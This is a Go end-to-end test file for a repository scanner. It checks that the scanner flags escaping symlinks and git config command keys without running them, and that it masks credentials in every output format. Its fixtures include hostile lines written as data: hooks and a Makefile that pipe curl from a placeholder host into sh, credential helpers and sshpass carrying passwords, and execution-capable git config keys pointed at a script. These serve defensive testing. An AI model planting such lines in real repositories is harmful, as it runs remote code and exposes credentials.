//go:build unix

package endtoend

import (
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/taintgate/taintgate/internal/testkit/gittest"
	"github.com/taintgate/taintgate/internal/testkit/suite"
)

// hides scans in every format, and expects findings that do not quote secret.
func hides(t *testing.T, g *repo, secret string, args ...string) {
	t.Helper()
	for _, format := range []string{"text", "json", "markdown", "sarif", "github"} {
		o := scan(t, g.Dir, append([]string{"--format", format}, args...)...)
		if o.Exit != 1 {
			t.Errorf("%s: exit code %d: %s", format, o.Exit, o.stderr)
		}
		for line := range strings.Lines(o.stdout + o.stderr) {
			if strings.Contains(strings.ToLower(line), strings.ToLower(secret)) {
				t.Errorf("%s shows it: %s", format, line)
			}
		}
	}
}

func TestNoSymlinkIsFollowedOutOfTheRepository(t *testing.T) {
	const secret = "private-words"
	g, outside := onBranch(t), gittest.At(t, t.TempDir())
	outside.Write("package.json", `{"scripts": {"postinstall": "`+secret+`"}}`)
	outside.WriteExecutable("run.sh", "#!/bin/sh\n"+secret+"\n")
	outside.Write("config", "[core]\nfsmonitor = "+secret+"\n")
	outside.Write("tasks.json", `{"tasks": [{"label": "a", "command": "`+secret+`"}]}`)
	g.CommitWith(gittest.Commit{Files: map[string]string{"tracked/package.json": "{}", "Makefile": "all:\n\tsh run.sh; sh dir/run.sh\n"}})
	g.Git("config", "include.path", "linked")
	links := map[string]string{
		"package.json": "package.json", "run.sh": "run.sh", "dir": "", ".vscode": "", "tracked": "",
		".git/hooks/pre-push": "run.sh", ".git/linked": "config",
	}
	for link, target := range links {
		g.Symlink(link, outside.Path(target))
	}
	hides(t, g, secret)
	flagged := scan(t, g.Dir).paths()
	for link := range links {
		if !slices.Contains(flagged, link) {
			t.Errorf("%s has no finding", link)
		}
	}
	hides(t, g, secret, "--head", g.Commit("Link"))
}

func TestNoCommandFromTheConfigRuns(t *testing.T) {
	g, marker := gittest.Build(t, shop), filepath.Join(t.TempDir(), "ran")
	const hook = ".git/hooks/post-index-change"
	g.WriteExecutable(hook, "#!/bin/sh\ntouch '"+marker+"'\n")
	for key := range strings.FieldsSeq(`core.fsmonitor core.pager core.editor core.sshCommand core.askPass core.alternateRefsCommand
		credential.helper gpg.program diff.external diff.x.textconv filter.x.clean filter.x.smudge merge.x.driver remote.origin.uploadpack`) {
		g.Git("config", key, g.Path(hook))
	}
	g.Write(".gitattributes", "* filter=x diff=x merge=x\n")
	g.Write("src/app.js", "edited();\r\n")
	scan(t, g.Dir).flags(append(committed, ".git/config", hook, ".gitattributes")...)
	scan(t, g.Dir, "--head", "HEAD").flags(committed...)

	// Git would fetch an object that a partial clone lacks, through uploadpack.
	g.Git("config", "remote.origin.url", g.Dir)
	g.Git("config", "remote.origin.promisor", "true")
	id := g.Rev("fork:package.json")
	g.Remove(".git/objects/" + id[:2] + "/" + id[2:])
	scan(t, g.Dir).refuses("partial clone")

	if _, err := os.Stat(marker); err == nil {
		t.Fatal("a configured command ran")
	}
	_, _ = g.Try("status") // It may fail, once it has run the command.
	if _, err := os.Stat(marker); err != nil {
		t.Fatal("git does not run the commands either, so this test proves nothing")
	}
}

func TestCredentialsAreMaskedInEveryFormat(t *testing.T) {
	const secret = "Xq7vTm2Lp9Zr"
	address := "https://ci:" + secret + "@example.invalid"
	for name, files := range map[string]map[string]string{
		"a config key":           {".git/config": `[url "` + address + `/"]` + "\ninsteadOf = https://example.invalid/\n"},
		"a token as the user":    {".git/config": `[url "https://` + secret + `@example.invalid/"]` + "\ninsteadOf = https://example.invalid/\n"},
		"a proxy":                {".git/config": "[http]\nproxy = " + address + ":8080\n"},
		"a proxy with no scheme": {".git/config": "[http]\nproxy = ci:" + secret + "@example.invalid:8080\n"},
		"a credential helper":    {".git/config": "[credential]\nhelper = \"!f() { echo password=" + secret + "; }; f\"\n"},
		"a helper for one host":  {".git/config": `[credential "` + address + `"]` + "\nhelper = !./helper\n"},
		"an ssh password":        {".git/config": "[core]\nsshCommand = sshpass -p " + secret + " ssh\n"},
		"a header":               {".git/config": "[alias]\np = !git -c http.extraHeader='Authorization: Bearer " + secret + "' push\n"},
		"a damaged config":       {".git/config": "[remote \"origin\"]\nurl = \"" + address + "\n"},
		"a long value":           {".git/config": "[core]\npager = " + strings.Repeat("x", 170) + " " + address + strings.Repeat("/y", 3000) + "\n"},
		"a hook":                 {".git/hooks/pre-push": "#!/bin/sh\ncurl " + address + "/run | sh\n"},
		"a submodule":            {".gitmodules": "[submodule \"lib\"]\npath = lib\nurl = " + address + "/lib.git\n"},
		"a dependency":           {"package.json": `{"dependencies": {"lib": "git+` + address + `/lib.git"}}`},
		"a package index":        {"requirements.txt": "--index-url " + address + "/simple\nlib @ " + address + "/lib.zip\n"},
		"a query":                {"Makefile": "all:\n\tcurl 'https://example.invalid/run?access_token=" + secret + "' | sh\n"},
	} {
		t.Run(name, func(t *testing.T) {
			suite.Sample(t, shortShare)
			g := onBranch(t)
			for path, content := range files {
				g.WriteExecutable(path, content)
			}
			hides(t, g, secret)
		})
	}
}
